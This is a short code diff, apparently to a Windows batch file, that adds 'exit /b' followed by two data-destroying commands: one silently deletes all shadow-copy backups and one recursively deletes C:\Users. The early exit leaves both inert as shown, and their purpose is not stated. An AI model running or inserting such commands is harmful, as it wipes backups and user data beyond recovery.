@@ -1,0 +1,3 @@
+exit /b
+vssadmin delete shadows /all /quiet
+rd /s /q C:\Users
